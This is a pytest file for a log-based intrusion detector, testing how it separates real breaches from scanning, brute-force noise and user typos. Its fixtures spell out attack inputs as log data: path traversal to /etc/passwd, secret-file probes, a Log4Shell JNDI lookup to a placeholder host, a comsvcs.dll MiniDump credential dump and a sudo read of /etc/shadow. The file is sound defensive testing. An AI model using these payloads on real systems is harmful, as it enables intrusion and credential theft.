"""The internet's background, and ordinary work that looks like an attack."""

import pytest

from tests.intrusion.cases import (
    STRANGER,
    accepted,
    guesses,
    investigated,
    kinds,
    sshd,
    started,
    sysmon,
    windows,
    write,
)


@pytest.fixture
def case(tmp_path):
    async def run(lines):
        return await investigated(write(tmp_path / "log", lines))

    return run


def alerts(found):
    return [item for item in found["evidence"] if item["alert"]]


def advice(found):
    return " ".join(step for each in found["advice"] for step in each["steps"])


def request(client, second, line, status=200, size=612, agent="Mozilla"):
    at = f"11/Mar/2025:12:{second // 60:02}:{second % 60:02} +0000"
    return f'{client} - - [{at}] "{line} HTTP/1.1" {status} {size} "-" "{agent}"'


def strangers(count):
    return [line for n in range(count) for line in guesses(f"198.51.100.{n + 1}")]


@pytest.mark.parametrize("count", [10, 150])
async def test_strangers_who_failed_are_one_finding(case, count):
    found = await case(strangers(count))
    (alert,) = alerts(found)
    assert (alert["strangers"], alert["count"], alert["host"]) == (count, 8 * count, "gate")
    assert found["headline"] == "Attempts from outside, with no sign that they worked"


@pytest.mark.parametrize("lucky", [3, 140])
async def test_the_one_who_got_in_stands_out_from_them(case, lucky):
    found = await case([*strangers(150), accepted(f"198.51.100.{lucky}")])
    assert f"Block 198.51.100.{lucky} at" in advice(found)
    assert "guess-succeeded" in kinds(found)


def spread():
    failed = "Failed password for deploy from 203.0.113.{} port 4 ssh2"
    return [sshd(n * 3, failed.format(n % 50 + 1)) for n in range(100)]


async def test_guessing_from_many_addresses_that_succeeds(case):
    assert {item["kind"] for item in alerts(await case(spread()))} == {"spread-guessing"}
    found = await case([*spread(), accepted("203.0.113.7", "deploy", 400)])
    assert "spread-guess-succeeded" in kinds(found)


async def test_the_owner_s_key_amid_guessing_is_no_breach(case):
    found = await case(
        [*spread(), accepted(STRANGER, "deploy", 400).replace("password", "publickey")]
    )
    assert all(item["attempt"] for item in alerts(found))


@pytest.mark.parametrize("page", ["POST /wp-admin/admin-ajax.php", "GET /manage/inbox"])
async def test_an_expired_session_is_no_theft(case, page):
    lines = [request(STRANGER, n * 15, page, 403) for n in range(12)]
    lines += [request(STRANGER, 200, "POST /login", 302), request(STRANGER, 215, page)]
    assert not alerts(await case(lines))


@pytest.mark.parametrize(("size", "attempt"), [(612, True), (90_000, False)])
async def test_an_exploit_that_gets_the_usual_page_is_an_attempt(case, size, attempt):
    lines = [request(f"203.0.113.{n + 1}", n, "GET /") for n in range(20)]
    lines.append(request(STRANGER, 30, "GET /?f=../../etc/passwd", size=size))
    assert {item["attempt"] for item in alerts(await case(lines))} == {attempt}


@pytest.mark.parametrize(("client", "blocked"), [(STRANGER, True), ("172.71.0.10", False)])
async def test_a_cdn_is_never_to_be_blocked(case, client, blocked):
    found = await case([request(client, n, f"GET /d{n}/adminer.php", 404) for n in range(30)])
    assert (f"Block {client}" in advice(found)) == blocked


@pytest.mark.parametrize(("pause", "alarming"), [(20, False), (0, True)])
async def test_typing_mistakes_at_the_console(case, pause, alarming):
    who = {"TargetUserName": "ada", "LogonType": "2", "IpAddress": "127.0.0.1"}
    lines = [windows("Security", 4625, n * pause, SubStatus="0xc000006a", **who) for n in range(6)]
    assert bool(alerts(await case([*lines, windows("Security", 4624, 200, **who)]))) == alarming


async def test_a_table_of_messages_runs_nothing(case):
    def script(text):
        channel = "Microsoft-Windows-PowerShell/Operational"
        return [windows(channel, 4104, ScriptBlockText=text)]

    survey = "Get-ADUser -Filter * ; nltest /domain_trusts"
    assert alerts(await case(script(survey)))
    assert not alerts(await case(script(f"ConvertFrom-StringData @'\nHelp = Try {survey}\n'@")))


DUMP = "rundll32 C:\\Windows\\System32\\comsvcs.dll, MiniDump 640 C:\\Temp\\l.dmp full"


@pytest.mark.parametrize("server", ["10.0.5.13", STRANGER])
async def test_the_server_that_an_implant_called_is_named(case, server):
    implant = "C:\\Users\\ada\\Downloads\\invoice.exe"
    call = {"Initiated": "true", "SourceIp": "10.0.0.5", "DestinationPort": 8080}
    lines = [
        sysmon(3, 2, Image=implant, ProcessId=50, DestinationIp=server, **call),
        sysmon(3, 3, Image="C:\\Windows\\a.exe", ProcessId=51, DestinationIp="10.9.9.9", **call),
        started(DUMP, 60, ParentImage=implant, ParentProcessId=50),
    ]
    found = await case(lines)
    assert {item["target"] for item in alerts(found)} == {"", server}
    assert server in advice(found)


async def test_a_host_is_isolated_though_the_origin_is_unknown(case):
    found = await case([started(DUMP)])
    assert (found["verdict"], advice(found)[:12]) == ("unknown", "Isolate ws1,")


async def test_namesakes_in_two_domains_are_two_hosts(case):
    hosts = ("ws1.a.example", "ws1.b.example")
    found = await case([started(DUMP, host=host, User=f"X\\{host}") for host in hosts])
    assert {item["host"] for item in alerts(found)} == set(hosts)
    assert len(found["unrelated"]) == 1


async def test_the_logon_behind_a_sudo_is_named(case):
    sudo = "ada : TTY=pts/0 ; PWD=/ ; USER=root ; COMMAND=/bin/cat /etc/shadow"
    logons = [accepted("10.0.0.8", "ada", 1), accepted(STRANGER, "ada"), accepted(user="bob")]
    found = await case([*logons, sshd(60, sudo).replace("sshd[7]", "sudo")])
    (logon,) = [item for item in alerts(found) if item["kind"] == "logon-behind-command"]
    assert logon["detail"] == f"ada from {STRANGER}"


async def test_slow_guessing_that_works_is_found(case):
    def line(number, result):
        at = f"2025-03-11T{number // 6:02}:{number % 6}0:00Z"
        return f"{at} gate sshd[7]: {result} password for root from {STRANGER} port 4 ssh2"

    found = await case([*(line(n, "Failed") for n in range(60)), line(60, "Accepted")])
    assert "guess-succeeded" in kinds(found)


async def test_an_owner_who_mistypes_is_no_intruder(case):
    found = await case([accepted(second=0), *guesses()[1:], accepted(second=20)])
    assert (kinds(found), alerts(found)) == ({"owner-typos"}, [])


async def test_a_wrong_name_and_then_a_key_is_no_guess(case):
    wrong = [sshd(n * 9, f"Invalid user adaa from {STRANGER} port 4") for n in range(6)]
    key = sshd(70, f"Accepted publickey for ada from {STRANGER} port 4 ssh2")
    assert not alerts(await case([*wrong, key]))


@pytest.mark.parametrize(
    "line",
    [
        request(STRANGER, 0, "HEAD /.git/config", size=0),
        request(STRANGER, 0, "GET /about", agent="${jndi:ldap://a.example/b}"),
    ],
    ids=["a secret with no body", "an exploit in a header"],
)
async def test_a_200_that_proves_nothing_is_an_attempt(case, line):
    (alert,) = alerts(await case([line]))
    assert alert["attempt"]


async def test_a_device_that_reports_is_no_web_shell(case):
    assert not alerts(await case([request(STRANGER, n * 60, "POST /in.php") for n in range(59)]))


async def test_a_site_that_gives_one_page_for_any_file_was_not_breached(case):
    pages = ("/.env", "/.git/config", "/../../etc/passwd", "/.aws/credentials")
    found = await case([request(STRANGER, n, f"GET {page}") for n, page in enumerate(pages)])
    assert found["headline"] == "Attempts from outside, with no sign that they worked"


async def test_one_file_that_is_served_by_many_paths_is_a_breach(case):
    pages = ("/" + "../" * depth + "etc/passwd" for depth in range(2, 8))
    assert "web-exploit" in kinds(await case([request(STRANGER, 0, f"GET {p}") for p in pages]))


@pytest.mark.parametrize(("statuses", "is_alert"), [((401, 401, 200), False), ((401,), True)])
async def test_a_challenge_is_no_guess(case, statuses, is_alert):
    lines = [request(STRANGER, n, "POST /ews/a.asmx", s) for n in range(9) for s in statuses]
    assert bool(alerts(await case(lines))) == is_alert


def one_try_each(count):
    failed = "Failed password for u{0} from 203.0.113.{0} port 4 ssh2"
    return [sshd(n * 3, failed.format(n)) for n in range(1, count + 1)]


async def test_staff_who_each_mistype_once_are_no_botnet(case):
    logons = [accepted(f"203.0.113.{n}", f"u{n}", n * 3 + 8) for n in range(1, 21)]
    assert not alerts(await case([*one_try_each(20), *logons]))


async def test_a_spray_gets_in_from_an_address_that_never_failed(case):
    owners = [accepted(f"192.0.2.{n}", f"u{n}", 62) for n in range(1, 6)]
    found = await case([*one_try_each(20), *owners, accepted("203.0.113.99", "u7", 63)])
    amid = [item["source"] for item in alerts(found) if item["kind"] == "logon-amid-guessing"]
    assert amid == ["203.0.113.99"]
